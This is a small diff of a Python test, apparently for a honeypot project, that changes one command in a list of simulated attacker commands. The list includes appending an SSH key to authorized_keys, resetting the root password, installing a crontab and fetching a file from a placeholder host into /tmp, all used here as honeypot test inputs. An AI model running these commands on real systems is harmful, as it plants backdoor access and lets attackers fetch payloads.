@@ -62,7 +62,7 @@ def night(module_honeypots):
         hp,
         "authorized_keys",
         "nproc",
-        f"mkdir -p .ssh; cat >> .ssh/authorized_keys <<E\n{key.get_name()} {key.get_base64()}\nE",
+        f"mkdir -p .ssh; cat >> .ssh/authorized_keys <<E\n{key.get_name()} {key.get_base64()}\nE\n/bin/true",
         "echo root:changed | chpasswd",
         "echo '* * * * * true' | crontab -",
         "wget -q http://files.test/two -O /tmp/two",
